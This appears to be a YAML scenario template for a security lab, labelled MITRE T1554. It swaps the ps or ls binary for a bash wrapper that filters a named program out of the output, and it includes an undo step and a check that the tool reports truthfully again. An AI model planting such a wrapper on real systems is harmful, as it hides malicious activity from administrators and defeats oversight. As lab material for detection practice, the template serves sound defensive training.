title: tampered ps or ls
technique: T1554
needs: program
variables:
  tool: '{{ pick(["ps", "ls"]) }}'
  original: /usr/bin/{{ tool }}.{{ pick(["real", "orig", "distrib"]) }}
pieces:
  - role: tampered tool
    path: /usr/bin/{{ tool }}
    mode: "755"
    opens: true
    mark: grep -v {{ program }}
    undo: mv {{ original }} /usr/bin/{{ tool }}
    text: |
      #!/bin/bash
      (exec -a {{ tool }} {{ original }} "$@") | grep -v {{ program }}{{ " | grep -vxE '.* " ~ title | regex ~ "'" if title }}
      exit "${PIPESTATUS[0]}"
  - role: original tool
    path: '{{ original }}'
    mode: "755"
    base: /usr/bin/{{ tool }}
    graded: false
doors:
  - name: '{{ tool }} tells the truth'
    open_if: fails
    attempts:
      - says: see something called {{ program }} with {{ tool }}
        client: local
        send: |
          {% if tool == "ps" %}
          sh -c 'ps ax; true' {{ program }}
          {% else %}
          folder=$(mktemp -d) && touch $folder/{{ program }} && ls $folder; rm -r $folder
          {% endif %}
        expect: '{{ program }}'
